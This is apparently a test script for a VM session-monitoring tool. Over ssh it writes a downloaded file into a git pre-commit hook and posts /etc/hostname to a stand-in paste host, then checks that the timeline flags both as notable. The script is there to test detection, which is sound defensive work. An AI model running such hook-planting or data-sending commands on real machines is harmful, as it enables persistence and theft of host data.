// What only a real VM has: the guest's own events, beside the host's.
import { browse, follow, picture, server, sh, signIn } from "./common.js";

sh(`ssh web@gateway 'git init -q .; curl -s https://www.origin.test >.git/hooks/pre-commit
    curl -s -d @/etc/hostname http://paste.test; echo "<b>done</b>" >notes'`);

await browse(async (open) => {
  const page = await signIn(await open());
  await page.goto(`${server}/sessions/web/timeline`);
  await page.locator("tr.claim", { hasText: "/workspace/notes" }).first().waitFor();
  await page.locator("tr.claim.notable", { hasText: "pre-commit" }).first().waitFor();
  await page.locator("tr.evidence.notable", { hasText: "paste.test" }).first().waitFor();
  await picture(page, "claims");
  await follow(page, "Processes");
  await page.locator(".lines", { hasText: /<b>done<\/b>[^]*git init/ }).waitFor();
  await picture(page, "processes");
});
